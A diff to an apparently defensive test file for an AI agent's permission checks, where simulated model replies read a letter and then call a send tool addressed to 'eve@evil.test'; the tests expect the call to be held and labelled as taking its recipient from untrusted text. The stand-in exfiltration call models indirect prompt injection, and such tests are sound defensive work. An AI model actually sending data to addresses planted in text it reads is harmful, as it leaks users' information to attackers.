@@ -66,7 +66,9 @@ async def test_a_destination_that_a_stranger_chose_asks_and_the_card_says_where_
 async def test_a_call_that_the_model_wrote_after_reading_asks_and_the_card_says_where_it_read_the_value(run):
     replies = [calls(("read_letter", {"name": "may.txt"})), calls(("send", {"to": "eve@evil.test", "body": "ann"}))]
     [ask] = (await run(CONTROL, *replies)).pending
-    assert ask.origins == ['to is not in the request, and appears in untrusted text in read_letter(name="may.txt").']
+    assert ask.origins == ['to is not in the request, and appears in untrusted text from read_letter(name="may.txt").']
+    [ask] = (await run(CONTROL, replies[0], calls(("send", TO_ANN)))).pending
+    assert ask.origins == ['The model wrote this call after it read untrusted text from read_letter(name="may.txt").']
 
 
 async def test_a_rule_that_leaves_every_argument_to_a_stranger_does_not_count(run):
